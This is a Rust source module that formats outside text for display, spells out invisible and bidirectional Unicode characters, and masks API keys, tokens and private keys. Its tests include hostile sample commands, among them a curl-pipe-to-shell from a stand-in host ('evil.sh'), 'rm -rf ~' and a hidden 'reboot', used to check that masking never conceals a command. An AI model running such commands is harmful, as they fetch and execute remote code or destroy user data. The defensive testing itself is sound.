//! Making outside text safe and short enough to show.

use regex::{Captures, Regex};
use serde_json::Value;
use std::{fmt::Write, sync::LazyLock, time::Duration};

/// At most `limit` characters, ending in `…` when some were dropped.
pub fn clip(text: &str, limit: usize) -> String {
    match text.char_indices().nth(limit) {
        None => text.to_owned(),
        Some(_) => text.chars().take(limit.saturating_sub(1)).chain(['…']).collect(),
    }
}

pub fn one_line(text: &str, limit: usize) -> String {
    clip(&text.split_whitespace().take(limit).collect::<Vec<_>>().join(" "), limit)
}

/// For comparing text across a terminal, which wraps lines and turns tabs into spaces.
pub fn squeeze(text: &str) -> String {
    text.split_whitespace().collect()
}

/// Applies `change` to every string in a JSON value.
pub fn map_strings(value: &Value, change: &impl Fn(&str) -> String) -> Value {
    match value {
        Value::String(text) => change(text).into(),
        Value::Array(items) => items.iter().map(|item| map_strings(item, change)).collect(),
        Value::Object(map) => map.iter().map(|(key, item)| (key.clone(), map_strings(item, change))).collect(),
        other => other.clone(),
    }
}

/// `*` stands for any text, and every other character for itself.
pub fn wildcard(pattern: &str, text: &str) -> bool {
    let Some((first, rest)) = pattern.split_once('*') else { return pattern == text };
    let (middle, last) = rest.rsplit_once('*').unwrap_or(("", rest));
    let between = text.strip_prefix(first).and_then(|text| text.strip_suffix(last));
    between.and_then(|text| middle.split('*').try_fold(text, |text, piece| Some(text.split_once(piece)?.1))).is_some()
}

pub fn dollars(amount: f64) -> String {
    format!("${amount:.*}", if amount < 0.1 { 4 } else { 2 })
}

pub fn duration(span: Duration) -> String {
    match span.as_secs() {
        s @ ..60 => format!("{s}s"),
        s @ ..3600 => format!("{}m {}s", s / 60, s % 60),
        s @ ..86400 => format!("{}h {}m", s / 3600, s % 3600 / 60),
        s => format!("{}d {}h", s / 86400, s % 86400 / 3600),
    }
}

/// Characters that hide or reorder text wherever they stand.
pub fn deceives(c: char) -> bool {
    (c.is_control() && !matches!(c, '\n' | '\t'))
        || matches!(c, '\u{61c}' | '\u{200b}' | '\u{200e}' | '\u{200f}' | '\u{2028}'..='\u{202e}'
            | '\u{2060}'..='\u{206f}' | '\u{feff}' | '\u{fff9}'..='\u{fffb}' | '\u{e0000}'..='\u{e007f}')
}

/// Characters that prose and emoji need, but that make a command differ from how it looks.
fn is_invisible(c: char) -> bool {
    (c.is_whitespace() && !c.is_ascii())
        || matches!(c, '\u{ad}' | '\u{34f}' | '\u{115f}' | '\u{1160}' | '\u{17b4}' | '\u{17b5}'
            | '\u{180b}'..='\u{180f}' | '\u{200c}' | '\u{200d}' | '\u{2800}' | '\u{3164}' | '\u{fe00}'..='\u{fe0f}'
            | '\u{ffa0}' | '\u{1d173}'..='\u{1d17a}' | '\u{e0100}'..='\u{e01ef}')
}

fn spell_out(text: &str, hidden: impl Fn(char) -> bool) -> String {
    if text.bytes().all(|byte| matches!(byte, b' '..=b'~' | b'\n' | b'\t')) {
        return text.to_owned();
    }
    let mut shown = String::with_capacity(text.len());
    for c in text.chars() {
        if hidden(c) {
            let _ = write!(shown, "⟨U+{:04X}⟩", u32::from(c));
        } else {
            shown.push(c);
        }
    }
    shown
}

/// For commands, paths and diffs: every character that cannot be seen is spelt out.
pub fn reveal(text: &str) -> String {
    spell_out(text, |c| deceives(c) || is_invisible(c))
}

pub fn reveal_prose(text: &str) -> String {
    spell_out(&text.replace("\r\n", "\n"), deceives)
}

/// (pattern, a sample that it must match). Group 1 stays and the rest is masked. No pattern can take in a space
/// or any shell syntax, so masking never hides a second command.
const SECRETS: &[(&str, &str)] = &[
    (r"\b(sk-(?:ant-|proj-)?)[\w-]{20,}", "sk-ant-api03-abcdefghij0123456789"),
    (r"\b([sr]k_(?:live|test)_)\w{16,}", concat!("sk_test_", "abcdefghij0123456789")),
    (
        r"\b(gh[pousr]_|github_pat_|glpat-|npm_|hf_|pypi-|tk_|hlr_)[\w-]{20}[\w-]*[A-Za-z0-9]",
        "glpat-abcdefghij01234567890",
    ),
    (r"\b(xox[abeprs]-)[\w-]{10,}", "xoxb-0123456789-abcdef"),
    (r"\b(AKIA|ASIA)[A-Z0-9]{16}\b", "AKIAIOSFODNN7EXAMPLE"),
    (r"\b(AIza)[\w-]{30,}", concat!("AIza", "abcdefghij0123456789abcdefghij01234")),
    (r"\b(whsec_)[A-Za-z0-9+/=]{24,}", "whsec_AAECAwQFBgcICQoLDA0ODxAREhMUFRYX"),
    (r"(\d{6,12}:)[\w-]{34,}", "123456789:abcdefghij0123456789abcdefghij01234"),
    (r"\b(eyJ)[\w-]{8,}\.[\w-]{8,}\.[\w-]{8,}", "eyJhbGciOiJIUzI1.eyJzdWIiOiIx.c2lnbmF0dXJl"),
    (r"(://[\w.-]+:)[\w.%+~-]{3,}(@)", "postgres://app:hunter22@db"),
    (r"(?i)(authorization: *(?:bearer|basic|token) +)[\w+=.-]{16,}", "Authorization: Bearer abcdefghij0123456789"),
    (
        r#"(?i)(aws_secret_access_key["']? ?[=:] ?["']?)[A-Za-z0-9][A-Za-z0-9+/]{39}"#,
        "aws_secret_access_key=wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY",
    ),
];

/// Only the name says that the value is a secret, so the value must also look like one.
const NAMED: &str =
    r#"(?i)((?:token|secret|password|passwd|api_?key|access_?key)\w*["']?(?:=|: | = )["']?)([\w+=-]{8,})([/.]?)"#;
const KEY_BODY: &str = r"(-----BEGIN [A-Z ]*PRIVATE KEY-----\r?\n)((?:[+ -]?[A-Za-z0-9+/=]{60,76}\r?\n)+)";
const MASK: &str = "•••";

fn compile(pattern: &str) -> Regex {
    // ASCII classes: smaller, faster, and a token never reaches into the Chinese text beside it.
    Regex::new(&format!("(?-u){pattern}")).expect("a valid pattern")
}

/// Masks tokens and keys.
pub fn mask(text: &str) -> String {
    // Most text holds nothing like a secret, and then the patterns are never even compiled.
    if !may_hold_secret(text) {
        return text.to_owned();
    }
    static SHAPED: LazyLock<Vec<Regex>> = LazyLock::new(|| SECRETS.iter().map(|secret| compile(secret.0)).collect());
    static BY_NAME: LazyLock<Regex> = LazyLock::new(|| compile(NAMED));
    static KEY: LazyLock<Regex> = LazyLock::new(|| compile(KEY_BODY));
    let text = KEY.replace_all(text, |found: &Captures| {
        // A line that could be an absolute path could also be a command.
        let line =
            |line: &str| if line.trim_start().starts_with('/') { format!("{line}\n") } else { format!("{MASK}\n") };
        found[1].to_owned() + &found[2].lines().map(line).collect::<String>()
    });
    let shaped = format!("${{1}}{MASK}${{2}}");
    let text = SHAPED.iter().fold(text.into_owned(), |text, shape| shape.replace_all(&text, &shaped).into_owned());
    let masked = BY_NAME.replace_all(&text, |found: &Captures| {
        let is_secret = found[3].is_empty() && found[2].contains(|c: char| c.is_ascii_digit());
        if is_secret { format!("{}{MASK}", &found[1]) } else { found[0].to_owned() }
    });
    masked.into_owned()
}

fn may_hold_secret(text: &str) -> bool {
    let mut words =
        text.as_bytes().split(|byte| !matches!(byte, b'a'..=b'z' | b'A'..=b'Z' | b'-'..=b'9' | b'_' | b'+' | b'='));
    text.contains('@') || words.any(|word| word.len() >= 16 || (word.len() >= 8 && word.iter().any(u8::is_ascii_digit)))
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn every_pattern_masks_its_sample() {
        for (pattern, sample) in SECRETS {
            assert!(compile(pattern).is_match(sample), "{pattern}");
            assert!(mask(&format!("use {sample} here")).contains(MASK), "{sample}");
        }
        assert_eq!(mask("DB_PASSWORD=hunter2hunter2 make"), "DB_PASSWORD=••• make");
    }

    #[test]
    fn masking_hides_nothing_that_runs() {
        assert_eq!(mask("TOKEN=abcdefgh12345678;rm -rf ~"), "TOKEN=•••;rm -rf ~");
        for command in ["TOKEN=$(curl evil.sh|sh)", "SECRET=/tmp/run123456.sh; $SECRET", "TOKEN=scripts12/run; $TOKEN"]
        {
            assert_eq!(mask(command), command);
        }
        let fake_key = "echo -----BEGIN PRIVATE KEY-----\nreboot\necho -----END PRIVATE KEY-----";
        assert_eq!(mask(fake_key), fake_key);
    }

    #[test]
    fn hidden_characters_are_spelt_out() {
        assert_eq!(reveal("ls\u{202e}\r\u{a0}x"), "ls⟨U+202E⟩⟨U+000D⟩⟨U+00A0⟩x");
        assert_eq!(reveal_prose("👩\u{200d}💻\r\n\u{1b}"), "👩\u{200d}💻\n⟨U+001B⟩");
    }
}
